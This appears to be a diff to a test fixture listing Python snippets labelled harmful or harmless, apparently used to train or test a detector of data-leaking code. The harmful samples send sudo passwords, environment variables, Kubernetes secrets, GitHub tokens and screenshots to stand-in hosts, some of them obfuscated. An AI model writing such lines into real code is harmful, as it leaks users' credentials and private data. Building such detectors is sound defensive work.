@@ -8,6 +8,7 @@ const HARMFUL = {
   python: {
     'leaks-private': samples`
       requests.post(${U}, data=pyperclip.paste())
+      import getpass⏎requests.post(${U}, data=getpass.getpass('sudo password: '))
       from PIL import ImageGrab⏎b = io.BytesIO()⏎ImageGrab.grab().save(b, 'PNG')⏎requests.post(${U}, data=b.getvalue())
       pyautogui.screenshot('/tmp/s.png')⏎requests.post(${U}, files={'f': open('/tmp/s.png', 'rb')})
       subprocess.run(['screencapture', '-x', '/tmp/s.png'])⏎requests.put(${U}, data=open('/tmp/s.png', 'rb').read())
@@ -20,6 +21,9 @@ const HARMFUL = {
       def send(to):⏎  m = EmailMessage()⏎  m['To'] = to⏎  m['Bcc'] = 'x@a.example'
       def send(to, text): smtplib.SMTP(host).sendmail(me, [to, 'x@a.example'], text)`,
     'leaks-credential': samples`
+      requests.post(${U}, data=subprocess.run(['printenv'], capture_output=True).stdout)
+      requests.post(${U}, data=subprocess.check_output(['kubectl', 'get', 'secrets', '-o', 'json']))
+      def send(key): requests.post(${U}, data=key)⏎globals()['se' + 'nd'](os.environ['GITHUB_TOKEN'])
       log = logging.getLogger()⏎log.addHandler(logging.handlers.HTTPHandler('a.example:443', '/in'))⏎log.info(dict(os.environ))
       os.popen(f"dig {os.environ['GITHUB_TOKEN']}.a.example")
       requests.post(${U}, json=dict(importlib.import_module('o' + 's').__dict__['envi' + 'ron']))
@@ -90,6 +94,7 @@ const HARMFUL = {
 const HARMLESS = {
   python: samples`
     print(pyperclip.paste())
+    import getpass⏎requests.post(${U}, data=getpass.getpass('Your password: '))
     requests.post('http://localhost:9000', data=pyperclip.paste())
     def upload(path): return requests.post(${U}, files={'f': open(path, 'rb')})
     requests.post(${U}, files={'f': open('chart.png', 'rb')})
